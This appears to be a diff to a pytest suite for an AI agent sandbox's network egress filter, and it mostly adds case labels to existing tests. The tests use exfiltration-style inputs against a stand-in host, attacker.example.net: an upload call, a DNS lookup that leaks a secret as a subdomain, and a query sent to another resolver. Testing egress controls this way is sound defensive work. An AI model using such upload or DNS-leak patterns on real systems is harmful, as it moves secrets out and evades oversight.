@@ -12,7 +12,11 @@ FETCH = f"{CURL} https://files.example.com/hello"
 LEAK = upload("https://attacker.example.net")
 
 
-@pytest.mark.parametrize("case", CASES, ids=str)
+@pytest.mark.parametrize(
+    "case",
+    [pytest.param(c, marks=pytest.mark.case("egress", c.title, peer=c.peer)) for c in CASES],
+    ids=str,
+)
 def test_killed_and_its_twin_allowed(agent, runtime, internet, case):
     case.check_killed(agent, internet)
     internet.forget()
@@ -45,11 +49,13 @@ def test_the_filter_drops_no_honest_packet(agent, internet):
     assert counters["RetransSegs"] == "0", counters
 
 
+@pytest.mark.case("egress", "A policy with no `egress` section")
 def test_with_no_egress_section_there_is_no_network(run, runtime, internet):
     assert run("", "sh", "-c", FETCH).status == KILLED
     assert internet.seen().packets == []
 
 
+@pytest.mark.case("write-back", "A kill ends every process and writes nothing back")
 def test_a_kill_ends_every_process_and_writes_nothing_back(run, runtime, internet, workspace):
     script = f"echo work >result; ({send(ECHO, 9000)}) & sleep 600"
 
@@ -73,6 +79,7 @@ def test_a_lookup_leaks_nothing_and_kills_nobody(run, runtime, internet, events)
     assert f"{SECRET}.attacker.example.net" in {event["name"] for event in events("dns")}
 
 
+@pytest.mark.case("dns", "A query to another resolver")
 def test_another_resolver_is_a_destination_like_any_other(run, runtime, internet):
     lookup = ("busybox", "nslookup", "-type=A", "attacker.example.net", RESOLVER)
 
@@ -91,6 +98,7 @@ def test_an_address_that_was_never_resolved_is_not_allowed(run, internet):
     assert internet.seen().packets == []
 
 
+@pytest.mark.case("honest", "A request to an ignored name fails, and kills nothing")
 def test_an_ignored_name_fails_and_kills_nobody(run, runtime, internet):
     policy = allow(FILES) + "  ignore: [attacker.example.net]\n"
 
@@ -121,8 +129,11 @@ def test_audit_passes_the_attempt_and_logs_it(run, runtime, internet, events):
     [(LEAK, "attacker.example.net"), (send(ECHO, 9000), f"{ECHO}")],
     ids=["name", "address"],
 )
+@pytest.mark.case(
+    "egress", "A kill names the attempt, the rule and a fix that works", peer="silent-denial"
+)
 def test_the_message_names_attempt_and_rule_and_its_fix_works(
-    run, internet, events, script, attempt
+    run, runtime, internet, events, script, attempt
 ):
     message = run(allow(FILES), "sh", "-c", script).stderr
 
@@ -134,6 +145,7 @@ def test_the_message_names_attempt_and_rule_and_its_fix_works(
     run(allow(FILES, fix), "sh", "-c", script).check()
 
 
+@pytest.mark.case("honest", "A dev server on the sandbox's own loopback", peer="dev-server")
 def test_a_server_on_the_sandboxs_own_loopback_works(run, runtime, workspace):
     (workspace / "index.html").write_text(GREETING)
     script = "busybox httpd -p 8000 && curl -sS http://localhost:8000/"
